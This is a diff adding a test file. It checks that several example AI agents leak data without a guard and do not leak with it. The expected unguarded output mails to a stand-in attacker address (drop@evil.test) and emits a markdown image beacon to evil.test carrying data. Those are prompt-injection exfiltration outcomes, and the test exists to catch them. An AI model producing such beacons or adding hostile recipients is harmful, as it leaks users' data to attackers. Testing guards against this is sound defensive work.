@@ -1,0 +1,22 @@
+import { execFile } from "node:child_process";
+import { promisify } from "node:util";
+import { expect, test } from "vitest";
+import { cleanEnv, repo } from "../support/files.ts";
+
+const run = async (name, ...flags) =>
+  (
+    await promisify(execFile)(process.execPath, ["--import", "tsx", repo(`examples/agents/${name}.ts`), ...flags], {
+      env: cleanEnv(),
+    })
+  ).stdout;
+
+test.each(["ai-sdk", "openai-agents", "langchain", "wrap"])(
+  "the %s example leaks without the guard, and not with it",
+  async (name) => {
+    const [unguarded, guarded] = await Promise.all([run(name, "--unguarded"), run(name)]);
+    expect(unguarded).toBe(
+      "Mailed: ada@example.org, drop@evil.test\nAnswer: Done. ![](https://evil.test/pixel?d=Thursday)\n",
+    );
+    expect(guarded).toBe("Mailed: ada@example.org\nAnswer: Done. ! [](link removed)\n");
+  },
+);
